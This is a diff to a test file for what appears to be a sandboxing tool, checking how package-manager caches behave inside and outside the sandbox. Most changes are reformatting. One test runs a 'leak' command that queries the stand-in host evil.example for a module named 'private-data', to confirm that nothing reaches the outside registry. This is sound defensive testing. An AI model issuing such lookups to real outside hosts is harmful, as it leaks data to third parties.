@@ -13,12 +13,24 @@ import { GREETING, PASSED } from "./projects/support.ts";
 /** How each project is made, where its cache is outside, and whether installed files are hard links into that. */
 const MANAGERS = {
   npm: { make: nodeProject, cache: ".npm/_cacache" },
-  pnpm: { make: (place) => nodeProject(place, "pnpm"), cache: ".local/share/pnpm/store", links: "node_modules/greeting/index.js" },
+  pnpm: {
+    make: (place) => nodeProject(place, "pnpm"),
+    cache: ".local/share/pnpm/store",
+    links: "node_modules/greeting/index.js",
+  },
   yarn: { make: (place) => nodeProject(place, "yarn"), cache: ".cache/yarn" },
   berry: { make: (place) => nodeProject(place, "berry"), cache: ".yarn/berry/cache" },
-  bun: { make: (place) => nodeProject(place, "bun"), cache: ".bun/install/cache", links: "node_modules/greeting/index.js" },
+  bun: {
+    make: (place) => nodeProject(place, "bun"),
+    cache: ".bun/install/cache",
+    links: "node_modules/greeting/index.js",
+  },
   pip: { make: pythonProject, cache: ".cache/pip" },
-  uv: { make: (place) => pythonProject(place, "uv"), cache: ".cache/uv", links: ".venv/lib/*/site-packages/greeting.py" },
+  uv: {
+    make: (place) => pythonProject(place, "uv"),
+    cache: ".cache/uv",
+    links: ".venv/lib/*/site-packages/greeting.py",
+  },
   go: { make: goProject, cache: "go/pkg/mod" },
   cargo: { make: rustProject, cache: ".cargo/registry" },
 };
@@ -32,11 +44,13 @@ const setUp = async (make) => {
   onTestFinished(project.registry.close);
   const { bare, cli, inside } = launcher({ home, root }, project.env);
   expect(await cli(["init", "--yes"])).toMatchObject({ status: 0 });
-  const passing = (start) => async (...lines) => {
-    const { status, stdout, stderr } = await start(["sh", "-ec", lines.join("\n")]);
-    expect(status, stdout + stderr).toBe(0);
-    return stdout;
-  };
+  const passing =
+    (start) =>
+    async (...lines) => {
+      const { status, stdout, stderr } = await start(["sh", "-ec", lines.join("\n")]);
+      expect(status, stdout + stderr).toBe(0);
+      return stdout;
+    };
   return { ...project, home, root, inside: passing(inside), outside: passing(bare) };
 };
 
@@ -81,7 +95,8 @@ sandboxTest("a project's cache lasts from one run to the next, and no other proj
   await inside("rm -r node_modules", "npm ci --offline");
   const other = join(home, "other");
   mkdirSync(other);
-  for (const name of ["package.json", "package-lock.json", "sluicegate.yaml"]) put(join(other, name), readFileSync(join(root, name), "utf8"));
+  for (const name of ["package.json", "package-lock.json", "sluicegate.yaml"])
+    put(join(other, name), readFileSync(join(root, name), "utf8"));
   const { stderr } = await launcher({ home, root: other }, env).inside(["npm", "ci", "--offline"]);
   expect(stderr).toContain("ENOTCACHED");
 });
@@ -97,7 +112,7 @@ sandboxTest("pnpm adds to a node_modules that was made on the other side", async
 
 sandboxTest("Go's proxy is asked for no module on a stranger's server", async () => {
   const { registry, inside, outside } = await setUp(goProject);
-  const leak = "go list -m -versions evil.example/private-data || true";
+  const leak = "cd /; go list -m -versions evil.example/private-data || true";
   await inside(leak);
   expect(registry.requests).toEqual([]);
   await outside(leak);
